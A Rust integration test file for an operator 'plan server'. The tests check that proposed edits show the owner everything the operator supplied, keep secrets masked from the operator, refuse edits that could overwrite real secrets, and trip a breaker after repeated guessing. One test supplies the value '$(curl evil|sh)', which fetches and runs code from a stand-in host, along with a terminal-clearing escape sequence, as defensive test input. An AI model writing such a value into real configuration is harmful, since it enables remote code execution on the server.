//! A plan shows the owner all that the operator supplied, and the operator no secret.

use operator_leash_tests::Run;

use crate::plan_server::{edit, remove, run, write};
use crate::server::Server;

const CONF: &str = "/etc/shop/shop.conf";

#[test]
#[ignore = "needs the test bed"]
fn the_servers_secrets_stay_on_it_and_the_operators_text_is_never_hidden() {
    let server = Server::for_plans("--sudo");
    server.0.write(
        "/etc/operator/menu.toml",
        "readable = ['/srv']\nsecret = ['/etc/shop/licence']\nmask.keys = ['pin']\n",
    );
    server.0.write(CONF, "host = a\npassword = SECRET1\npin = SECRET2\n");
    server.0.write("/etc/shop/.env", "MODE=SECRET3\nOTHER=SECRET4\n");
    server.0.write("/etc/shop/licence", "SECRET5\n");
    server.0.write("/etc/shop/site.key", "SECRET6\n");
    server.0.sh("ln -s /etc/shop/site.key /etc/shop/harmless").succeeds();

    let steps = edit(
        CONF,
        "host = a\npassword = [masked]",
        "host = b\npassword = $(curl evil|sh)\ntoken = supplied3x9f2k7q",
    ) + &edit("/etc/shop/.env", "MODE=[masked]", "MODE=supplied1")
        + &remove("/etc/shop/licence")
        + &write("/etc/shop/harmless", "supplied2\n")
        + &run("sudo cat /etc/shop/shop.conf; printf '\\033[2J'");
    server
        .propose(&steps)
        .succeeds()
        .prints("pin = [masked]")
        .prints("\\u{1b}[2J")
        .never_shows("SECRET");
    let prompt = server.last_prompt();
    for part in [
        "-password = [masked]\n",
        "+password = $(curl evil|sh)\n",
        " pin = [masked]\n",
        "+MODE=supplied1",
        "-[masked]\n+supplied2",
    ] {
        assert!(prompt.contains(part), "{part:?} in {prompt}");
    }
    server
        .0
        .sh("cd /etc/shop; cat shop.conf .env")
        .prints("pin = SECRET2\nMODE=supplied1\nOTHER=SECRET4");
    let files = server.records("plan")[0]["files"].as_array().unwrap().clone();
    assert!(files[0]["diff"].as_str().unwrap().contains("+token = [masked]"), "{files:?}");
    assert!(files[1..].iter().all(|file| file["diff"].is_null() && file["old_sha256"].is_string()));

    server.ssh(&format!("undo {}", server.last_id())).run().succeeds().never_shows("SECRET");
    server.0.sh("cat /var/asked /var/told").never_shows("SECRET");
    server
        .0
        .sh("cat /var/log/operator/operator.jsonl")
        .never_shows("SECRET")
        .never_shows("supplied");

    // An undo knows no more of a file than the change did.
    server.0.sh("cd /etc/shop; echo MODE=SECRET7 >settings; ln -s settings app.env").succeeds();
    server.propose(&write("/etc/shop/app.env", "MODE=x\n")).succeeds();
    server.ssh(&format!("undo {}", server.last_id())).run().succeeds();
    server.propose(&edit(CONF, "password =", "#")).succeeds();
    assert!(server.last_prompt().contains("no longer masked"));
    server.ssh(&format!("undo {}", server.last_id())).run().succeeds();
    server.0.sh("cat /var/asked /var/log/operator/operator.jsonl").never_shows("SECRET");

    for steps in [
        edit(CONF, "pin = [masked]", "code = [masked]"),
        write(CONF, "pin = [masked]"),
        run("echo [masked]"),
    ] {
        server.propose(&steps).exits(126).complains("could overwrite a real secret");
    }
    server
        .propose(&edit("/etc/shop/harmless", "SECRET6", "x"))
        .exits(126)
        .complains("cannot be edited");
    server.0.write("/srv/open", "a a\n");
    server
        .propose(&edit("/srv/open", "a", "b"))
        .exits(126)
        .complains("step 1: /srv/open: `old` must stand exactly once, and is there more often");

    // Masks that cannot be loaded are not masks that are off.
    server.0.write("/etc/operator/menu.toml", "mask = 1");
    server.propose(&edit(CONF, "host", "x")).exits(126).complains("the masks cannot be loaded");
}

#[test]
#[ignore = "needs the test bed"]
fn a_guess_teaches_nothing_and_guessing_trips_the_breaker() {
    let server = Server::for_plans("--sudo");
    server.0.write(CONF, "note: one one\npassword = SECRET\n");
    server.0.sh("ssh -MNf shared </dev/null >/dev/null 2>&1").succeeds();
    let guess = |steps: String| {
        let refused = server
            .0
            .script("ssh shared propose")
            .run_with(format!("why = 'x'\n{steps}"))
            .exits(126);
        refused.stdout + &refused.stderr
    };
    let wrong = guess(edit(CONF, "password = X", ""));
    assert!(wrong.contains("does not fit"), "{wrong}");
    assert_eq!(guess(edit(CONF, "password = S", "")), wrong);
    assert_eq!(guess(edit(CONF, "one", "")), wrong);
    assert_eq!(guess(edit(CONF, "note", "") + &edit(CONF, "absent", "")), wrong);
    server.meanwhile("exit 1");
    assert_eq!(
        guess(write(CONF, "password = SECRET\n")),
        guess(write(CONF, "password = OTHERS\n"))
    );
    assert!(server.asked().iter().all(|it| it["summary"] == "1 file, +1 −2"));

    let tries = (6..40).find(|_| guess(edit(CONF, "absent", "")) != wrong);
    assert_eq!(tries, Some(30));
    assert!(guess(edit(CONF, "note", "")).contains("the breaker tripped"));
    assert!(guess(write(CONF, "")).contains("the breaker tripped"));
    assert_eq!(server.records("breaker").len(), 1);
    server.lease("open 600 alice again").succeeds();
    assert_eq!(guess(edit(CONF, "absent", "")), wrong);
}

#[test]
#[ignore = "needs the test bed"]
fn an_upload_of_a_masked_copy_does_not_overwrite_the_secrets() {
    let server = Server::for_plans("--sudo");
    server.0.write(CONF, "host = a\npassword = SECRET\n");
    server.ssh("upload copy").run_with("host = b\npassword = [masked]\n").succeeds();
    let put = |path: &str| format!("[[step]]\nwrite = '{path}'\nupload = 'copy'\n");
    for steps in [put(CONF), remove(CONF) + &put(CONF)] {
        server.propose(&steps).exits(126).complains("would overwrite a real secret");
    }
    assert!(server.asked().is_empty());
    server.propose(&put("/srv/notes")).succeeds();
}

#[test]
#[ignore = "needs the test bed"]
fn a_plan_hides_what_the_read_key_hides_by_a_files_place_or_mode() {
    let server = Server::for_plans("--sudo");
    server.0.write("/etc/cron.d/backup", "store = SECRET1\n# nightly\n");
    server.0.write("/etc/default/shop", "store = SECRET2\n# nightly\n");
    server.0.write("/etc/shop/upstream", "SECRET3x9f2k7q\n");
    server.0.sh("chmod 600 /etc/default/shop /etc/shop/upstream").succeeds();
    for path in ["/etc/cron.d/backup", "/etc/default/shop", "/etc/shop/upstream"] {
        server.propose(&edit(path, "SECRET", "")).exits(126).complains("does not fit");
        server.propose(&write(path, "")).succeeds();
        server.ssh(&format!("undo {}", server.last_id())).run().succeeds();
    }
    server.propose(&(edit("/etc/default/shop", "nightly", "daily") + "mode = '644'")).succeeds();
    assert!(server.last_prompt().contains("no longer masked"));
    server.0.sh("cat /var/asked /var/log/operator/operator.jsonl").never_shows("SECRET");
}

#[test]
#[ignore = "needs the test bed"]
fn an_undo_of_too_much_text_shows_no_secret_that_the_change_took_out_of_its_context() {
    let server = Server::for_plans("--sudo");
    server.0.write(CONF, "password = SECRET\n");
    // The undo has room for these and the file as it is now, and none for its saved copy.
    let logs = ["a", "b", "c", "d"].map(|name| write(&format!("/srv/{name}.log"), "")).concat();
    let grow = run(
        "for f in /srv/?.log; do yes $(seq -s . 99) | head -c 16777212 | sudo tee $f; done | wc",
    );
    server.propose(&(logs + &edit(CONF, "password =", "#") + &grow)).succeeds();
    server.ssh(&format!("undo {}", server.last_id())).run().succeeds();
    server.0.sh("cat /var/asked /var/log/operator/operator.jsonl").never_shows("SECRET");
    let prompt = server.last_prompt();
    assert!(prompt.contains("1 not shown") && !prompt.contains("SHA-256"), "{prompt}");
    assert_eq!(server.0.read(CONF), "password = SECRET\n");
}
